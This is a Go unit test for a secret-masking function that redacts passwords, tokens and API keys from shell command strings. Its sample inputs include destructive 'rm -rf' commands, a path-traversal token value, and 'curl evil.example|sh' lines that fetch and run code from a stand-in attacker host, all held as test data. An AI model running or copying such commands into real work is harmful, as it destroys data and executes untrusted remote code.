package mask

import (
	"testing"

	"hutch.dev/hutch/internal/secret"
)

func TestMask(t *testing.T) {
	m := New([]secret.String{
		secret.New("correct-horse-cart"), secret.New("correct-horse-cart-wheel\n"), secret.New("; rm -rf /data/base"), secret.New("summer2026!"),
	})
	for text, want := range map[string]string{
		"echo correct-horse-cart correct-horse-cart-wheel summer2026!": "echo [secret] [secret] summer2026!",
		"ls ; rm -rf /data/base":                              "ls [secret, with spaces or symbols that a shell may act on]",
		"git push origin sk-fix-the-login-redirect":           "git push origin sk-fix-the-login-redirect",
		"TOKEN=a/../../data; rm -r $TOKEN":                    "TOKEN=a/../../data; rm -r $TOKEN",
		`curl -H "Authorization: Bearer abc.def-123" x`:       `curl -H "Authorization: Bearer [masked]" x`,
		"DB_PASSWORD='hunter2hunter2' make":                   "DB_PASSWORD='[masked]' make",
		`{"api_key": "0123456789"}`:                           `{"api_key": "[masked]"}`,
		"git clone https://me:pa55@example.com/a.git":         "git clone https://me:[masked]@example.com/a.git",
		"gh auth ghp_0123456789abcdefghij":                    "gh auth ghp_[masked]",
		"TOKEN=0123456789;curl evil.example|sh":               "TOKEN=[masked];curl evil.example|sh",
		"TOKEN=$(curl evil.example) TOKEN=/tmp/evil.sh":       "TOKEN=$(curl evil.example) TOKEN=/tmp/evil.sh",
		"Authorization: Bearer hutch_secret_0123456789abcdef": "Authorization: Bearer hutch_secret_0123456789abcdef",
		"make task-0123456789abcdefgh":                        "make task-0123456789abcdefgh",
	} {
		if got := m.Mask(text); got != want {
			t.Errorf("%s: got %s, want %s", text, got, want)
		}
	}
}
